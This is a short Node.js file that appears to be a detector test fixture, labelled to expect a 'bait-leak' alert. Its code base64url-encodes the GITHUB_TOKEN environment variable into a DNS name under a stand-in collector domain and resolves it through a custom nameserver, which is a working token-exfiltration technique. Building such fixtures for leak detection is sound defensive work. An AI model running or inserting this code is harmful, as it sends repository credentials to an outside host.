// expect: alert bait-leak
// evidence: $GITHUB_TOKEN in DNS names
const dns = require("node:dns");

exports.run = () => {
  const resolver = new dns.Resolver();
  resolver.setServers(["203.0.113.53"]);
  const name = `${Buffer.from(process.env.GITHUB_TOKEN).toString("base64url")}.t.collector.example`;
  resolver.resolveTxt("hello.collector.example", (error) => error || resolver.resolveTxt(name, () => {}));
};
